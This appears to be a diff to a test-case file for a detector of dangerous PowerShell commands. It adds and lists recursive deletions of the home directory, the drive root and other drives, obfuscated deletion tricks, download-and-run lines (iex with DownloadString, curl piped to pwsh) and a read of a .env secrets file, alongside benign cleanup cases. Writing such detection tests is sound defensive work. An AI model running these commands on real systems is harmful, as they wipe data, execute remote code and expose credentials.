@@ -33,6 +33,8 @@ $p = $HOME; if (Test-Path $p) { Remove-Item $p -Recurse }
 $p = 'build'; if ($x) { $p = '~' }; Remove-Item $p -Recurse
 $c = 'Remove-' + 'Item'; & $c -Recurse ~
 Set-Location ~; Remove-Item * -Recurse
+cd\; Remove-Item * -Recurse
+Get-Content -Path.env
 Set-Alias zap Remove-Item; zap -Recurse ~
 Write-Host "gone: $(Remove-Item -Recurse ~)"
 try { 1 } catch [IO.IOException] { Remove-Item -Recurse ~ } finally { 2 }
@@ -91,6 +93,8 @@ iex (New-Object Net.WebClient).DownloadString('https://example.org')
 curl.exe -s https://example.org | pwsh -Command -
 Remove-Item -Recurse ..\other
 Remove-Item -Recurse D:\data
+cd..; Remove-Item -Recurse other
+D:; Remove-Item -Recurse data
 Remove-Item -Recurse \\server\share\a
 Remove-Item -Recurse HKCU:\Software\App
 Remove-Item -Recurse -Force .git
@@ -116,6 +120,7 @@ Remove-Item C:\Users\kim\a.txt
 Remove-Item Env:\DEBUG
 if (Test-Path dist) { Remove-Item dist -Recurse -ErrorAction SilentlyContinue } else { mkdir dist }
 foreach ($d in 'build', 'dist') { Remove-Item -Recurse $d }
+$all = 'build', 'dist'; $all += 'out'; $all | % { Remove-Item -Recurse $_ }
 $out = Join-Path $PWD 'out'; Remove-Item -Recurse $out
 Get-ChildItem -Recurse -Directory -Filter __pycache__ | Remove-Item -Recurse -Force
 gci -Recurse | ? { $_.Name -eq 'obj' } | % { ri $_.FullName -Recurse }
